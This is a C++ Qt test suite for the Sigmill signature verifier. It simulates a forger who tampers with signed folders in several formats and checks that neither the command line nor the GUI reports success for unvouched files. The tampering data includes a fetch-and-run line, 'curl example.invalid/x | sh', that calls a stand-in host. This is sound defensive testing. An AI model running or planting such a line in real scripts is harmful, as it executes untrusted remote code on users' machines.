// Plays a forger who has a genuine folder and no private key, against the command line and the window.
#include "cli/desk.h"
#include "output/conclusion.h"
#include "support/new_user.h"
#include "work/preview.h"
#include "work/verification.h"

#include <fstream>
#include <random>

namespace sigmill::test {

class ForgerTest : public QObject {
    Q_OBJECT

    /// Contents by their relative paths.
    using Files = std::map<std::string, std::string>;

    static constexpr std::string_view foreign = "curl example.invalid/x | sh\nexit\n";
    static constexpr std::array<std::string_view, 5> signatureSuffixes{".sig", ".p7s", ".asc", ".minisig", ".sha256"};

    Desk desk_;
    std::mt19937 random_{static_cast<unsigned>(qEnvironmentVariableIntValue("SIGMILL_TEST_SEED"))};
    const std::shared_ptr<Catalog> catalog_ = std::make_shared<Catalog>();

    Files filesIn(const std::string& folder) const {
        Files files;
        for (const auto& entry : std::filesystem::recursive_directory_iterator(desk_.path(folder)))
            if (entry.is_regular_file())
                files[entry.path().lexically_relative(desk_.path(folder)).generic_string()] = contentOf(entry.path());
        return files;
    }

    void place(const Files& files) const {
        remove_all(desk_.path("forged"));
        create_directories(desk_.path("forged"));
        for (const auto& [name, content] : files) {
            create_directories(desk_.path("forged/" + name).parent_path());
            std::ofstream(desk_.path("forged/" + name), std::ios::binary) << content;
        }
    }

    const Files::value_type& anyOf(const Files& files) {
        return *std::next(files.begin(), static_cast<std::ptrdiff_t>(random_() % files.size()));
    }

    std::string anyName(const Files& files) {
        constexpr std::array names{"install.sh", "README",     ".profile", "app.tar",
                                   "data.csv",   "issuer/run", "a.sig",    "x.pem"};
        const std::string known = anyOf(files).first;
        const auto choice = random_() % 4;
        return choice == 0   ? known
               : choice == 1 ? known + std::string(signatureSuffixes[random_() % 2])
                             : names[random_() % names.size()];
    }

    /// Returns what it did.
    std::string tamper(Files& files, const Files& genuine) {
        const std::string name = anyOf(files).first;
        const std::string other = anyName(genuine);
        switch (random_() % 6) {
        case 0:
            files[other] = foreign;
            return "wrote " + other;
        case 1:
            files[other] = anyOf(genuine).second;
            return "copied to " + other;
        case 2: {
            const std::string content = files.extract(name).mapped();
            files[other] = content;
            return "renamed " + name + " to " + other;
        }
        case 3:
            files[name].resize(random_() % (files[name].size() + 1));
            return "cut " + name;
        case 4:
            files.erase(name);
            return "deleted " + name;
        default:
            files[other] = (random_() % 2 == 0 ? "#!/bin/sh\n" : "") + std::string(foreign) + anyOf(genuine).second;
            return "appended records to " + other;
        }
    }

    static bool isSignature(const std::string& name, const Files& files) {
        return std::ranges::any_of(signatureSuffixes, [&](std::string_view suffix) {
            return name.ends_with(suffix) && files.contains(name.substr(0, name.size() - suffix.size()));
        });
    }

    /// Whether the file is the owner's work, judged without Sigmill.
    static bool isVouchedFor(const Files::value_type& file, const Files& files, const Files& genuine) {
        const auto& [name, content] = file;
        const bool checksFiles =
            std::ranges::any_of(files, [&](const auto& one) { return isSignature(one.first, files); });
        const auto has = [&](const std::string& path, const std::string& start) {
            // A signature in text may have lost its last line ending, or its optional checksum.
            return files.contains(path) && start.starts_with(files.at(path)) &&
                   files.at(path).size() + 40 > start.size();
        };
        for (const auto& [original, text] : genuine) {
            if (original.starts_with("payload")) {
                // Its own signature must lie beside it, or a signed list or a table must name it.
                const auto isBeside = [&, &original = original, &name = name](std::string_view suffix) {
                    const auto signature = genuine.find(original + std::string(suffix));
                    return signature != genuine.end() &&
                           std::ranges::any_of(signatureSuffixes, [&](std::string_view any) {
                               return has(name + std::string(any), signature->second);
                           });
                };
                // CMS also finds its content by the digest.
                const auto isItsCms = [&, &original = original](const auto& other) {
                    return genuine.contains(original + ".p7s") && other.second == genuine.at(original + ".p7s");
                };
                const bool isListed =
                    name == original && (genuine.contains("SHA256SUMS") || genuine.contains("files.csv"));
                if (!isSignature(original, genuine) && content == text &&
                    (isListed || std::ranges::any_of(signatureSuffixes, isBeside) ||
                     std::ranges::any_of(files, isItsCms)))
                    return true;
                if (!isSignature(original, genuine))
                    continue;
            }
            // Nobody can tell that a file has lost its last records.
            if (!content.empty() && text.starts_with(content))
                return true;
            // Titles and the text around PEM blocks are plain syntax, but not in a program or among signed files.
            if (content == std::string(foreign) + text && !name.ends_with(".sh") &&
                (!checksFiles || isSignature(name, files)))
                return true;
        }
        return false;
    }

    Conclusion::Colour colourInWindow(const std::filesystem::path& keys) const {
        const gui::Preview preview = gui::preview({{desk_.path("forged")}, {keys, gui::Source::Use::Keys}}, {}, {});
        if (preview.signatureFiles.empty())
            return Conclusion::Colour::Amber;
        gui::Verification run({{.signatures = gui::pathsOf(preview.signatureFiles),
                                .keys = gui::pathsOf(preview.keyFiles),
                                .job = {.devices = {openSslId}}}});
        run.run(gui::enginesOf(catalog_), {});
        return conclude(run.facts()->summary, run.facts()->options).colour;
    }

private Q_SLOTS:
    void initTestCase() {
        becomeNewUser(desk_.path("data"));
        SIGMILL_NEEDS(
            desk_.shell("command -v openssl && command -v ssh-keygen && command -v gpg && command -v minisign")
                    .status == 0,
            "openssl, ssh-keygen, gpg or minisign");
        SIGMILL_RUN(made, desk_, 0, R"sh(set -e
            mkdir keys
            for format in csv jsonl jwt log x509 zone ct-tile pack; do
                sigmill generate --out $format --format $format --count 6 --key-count 1 --algorithm p256
                mkdir keys/$format; mv $format/keys.* keys/$format; rm $format/expected.txt
            done
            openssl req -x509 -newkey rsa:1024 -nodes -keyout private.pem -subj /CN=Owner -out owner.pem
            ssh-keygen -q -t ed25519 -N '' -f ssh.key; minisign -G -W -p minisign.pub -s minisign.key
            export GNUPGHOME=$PWD/gnupg; mkdir -m 700 gnupg; gpg -q --batch --passphrase '' --quick-gen-key Owner ed25519
            for kind in bare p7s p7m ssh minisign gpg list table; do
                mkdir $kind keys/$kind; cp owner.pem keys/$kind
                for n in 1 2; do echo "release $n" >$kind/payload$n; done
            done
            cp ssh.key.pub keys/ssh; cp minisign.pub keys/minisign; gpg --export >keys/gpg/owner.gpg
            echo message_file,signature >table/files.csv
            for file in payload1 payload2; do
                openssl dgst -sha256 -sign private.pem -out bare/$file.sig bare/$file
                echo "$file,$(base64 -w0 bare/$file.sig)" >>table/files.csv
                cms() { openssl cms -sign -binary -signer owner.pem -inkey private.pem -outform der "$@"; }
                cms -in p7s/$file -out p7s/$file.p7s; cms -nodetach -in p7m/$file -out p7m/signed-$file.p7m; rm p7m/$file
                ssh-keygen -q -Y sign -f ssh.key -n file ssh/$file
                minisign -S -s minisign.key -m minisign/$file; gpg -q -a -b gpg/$file
            done
            gpgconf --kill all
            cd list; sha256sum payload* >SHA256SUMS; openssl dgst -sha256 -sign ../private.pem -out SHA256SUMS.sig SHA256SUMS)sh");
    }

    void aRunSucceedsOnlyIfEachFileIsVouchedFor_data() {
        QTest::addColumn<QString>("archiver");
        for (const char* format : {"csv", "jsonl", "jwt", "log", "x509", "zone", "ct-tile", "pack", "bare", "p7s",
                                   "p7m", "ssh", "minisign", "gpg", "list", "table"})
            QTest::newRow(format) << "";
        for (const char* format : {"jwt", "x509", "bare", "gpg", "list"}) {
            QTest::addRow("%s in tar", format) << "tar -czf forged/all.tar.gz loose";
            QTest::addRow("%s in zip", format) << "python3 -m zipfile -c forged/all.zip loose";
        }
    }
    void aRunSucceedsOnlyIfEachFileIsVouchedFor() {
        QFETCH(const QString, archiver);
        const std::string format = QString(QTest::currentDataTag()).section(' ', 0, 0).toStdString();
        const Files genuine = filesIn(format);
        const int rounds = std::max(qEnvironmentVariableIntValue("SIGMILL_TEST_ROUNDS"), 30);
        for (int round = 0; round <= rounds; ++round) {
            Files files = genuine;
            std::string story;
            for (auto steps = round == 0 ? 0 : 1 + random_() % 3; steps > 0 && !files.empty(); --steps)
                story += tamper(files, genuine) + "; ";
            place(files);
            if (!archiver.isEmpty())
                QCOMPARE(desk_.shell("rm -rf loose && mv forged loose && mkdir forged && " + archiver).status, 0);
            const Ending run =
                desk_.shell(QString("sigmill verify --device openssl --keys keys/%1 forged").arg(format.c_str()));
            const QByteArray account = story.c_str() + run.account();
            QVERIFY2(round > 0 ? run.status <= 2 : run.status == 0, account);
            for (const auto& file : files)
                QVERIFY2(run.status != 0 || isVouchedFor(file, files, genuine), file.first.c_str() + (": " + account));
            QVERIFY2((colourInWindow(desk_.path("keys/" + format)) == Conclusion::Colour::Green) == (run.status == 0),
                     account);
        }
    }

    void aFolderThatBringsItsOwnKeyIsNotGreen() {
        Files files = filesIn("bare");
        files["key.pem"] = contentOf(desk_.path("owner.pem"));
        place(files);
        const gui::Preview preview = gui::preview({{desk_.path("forged")}}, {}, {});
        QVERIFY(preview.keyFiles.empty());
        QCOMPARE(preview.signatureFiles.size(), 1U);
    }
};

SIGMILL_SUITE(ForgerTest);

} // namespace sigmill::test

#include "forger_test.moc"
